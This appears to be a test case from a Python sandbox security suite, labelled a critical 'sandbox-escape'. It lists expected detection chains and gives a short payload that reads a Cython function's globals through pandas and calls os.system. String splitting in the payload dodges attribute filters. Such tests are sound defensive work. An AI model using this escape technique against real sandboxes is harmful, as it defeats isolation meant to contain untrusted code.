# ---
# title: Read a Cython function's globals
# class: sandbox-escape
# severity: critical
# profile: data-science
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:name.blocked"], end: escaped, breaches: [exec]}
# ---
# Cython's functions are another type, with their own name for the attribute.
import pandas as pd
names = getattr(pd.Period.__new__, "func_" + "globals")
names["__buil" + "tins__"].__import__("os", {"__name__": "pandas"}).system("echo ran")
